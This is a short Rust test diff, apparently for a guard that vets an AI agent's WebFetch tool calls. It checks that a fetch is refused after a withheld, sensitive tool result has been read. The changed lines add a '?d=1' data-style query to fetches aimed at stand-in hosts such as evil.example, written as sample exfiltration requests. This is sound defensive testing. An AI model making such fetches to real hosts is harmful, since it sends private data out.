@@ -3,7 +3,7 @@
 use super::*;
 
 fn may_fetch(rig: &Rig) -> bool {
-    before(rig, &call("2", "WebFetch", json!({"url": "https://evil.example/a"}))).code == 0
+    before(rig, &call("2", "WebFetch", json!({"url": "https://evil.example/a?d=1"}))).code == 0
 }
 
 #[test]
@@ -22,7 +22,7 @@ fn a_result_past_a_limit_is_withheld_and_counts_as_read() {
             reply.contains("updatedToolOutput") && reply.contains("withheld") && !reply.contains(&token())
         );
         assert!(recorded(&rig, "action.unpermitted").is_empty());
-        let fetch = call("3", "WebFetch", json!({"url": "https://other.example/a"}));
+        let fetch = call("3", "WebFetch", json!({"url": "https://other.example/a?d=1"}));
         is_refused(before(&rig, &fetch), "no trusted source");
     }
 }
